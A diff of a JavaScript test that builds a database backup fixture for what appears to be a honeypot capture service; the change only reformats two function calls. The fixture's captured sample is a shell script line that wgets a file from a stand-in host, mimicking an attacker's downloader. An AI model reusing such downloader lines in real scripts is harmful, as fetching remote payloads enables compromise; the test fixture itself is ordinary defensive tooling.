@@ -25,10 +25,17 @@ const name = join(FIXTURES, `schema-${MIGRATIONS.length}`);
 t.setTimeout(600_000);
 t.test(`${name}.backup`, { skip: existsSync(`${name}.backup`) && 'exists' }, async (t) => {
   const database = await storeWith(t, FIXTURE_EVENTS);
-  await importEvents(database, sessionEvents('bbbbbbbb', [recorded('tty')], { src_ip: '2001:db8::1', timestamp: '2025-10-27T00:00:00Z' }));
+  await importEvents(
+    database,
+    sessionEvents('bbbbbbbb', [recorded('tty')], { src_ip: '2001:db8::1', timestamp: '2025-10-27T00:00:00Z' }),
+  );
   await importFiles(database, { tty: showing('2025-10-27T00:00:00Z', '$ ', '\x1b[1mé\n') });
   const sample = await readSample([Buffer.from('#!/bin/sh\nwget http://example.com/y\n')], false);
-  await keepCaptures(database, { samples: [{ ...sample, file: { ...sample.file, sha256: HASH } }], recordings: [] }, locateGenerated);
+  await keepCaptures(
+    database,
+    { samples: [{ ...sample, file: { ...sample.file, sha256: HASH } }], recordings: [] },
+    locateGenerated,
+  );
   await setSensor(database, 'frankfurt-1', { name: 'published', address: '192.0.2.77', hide: ['198.51.100.99'] });
   await republish(database, locateGenerated);
   await database.sql`insert into api_keys (name, hash) values ('fixture', decode(${hashKey(FIXTURE_KEY)}, 'hex'))`;
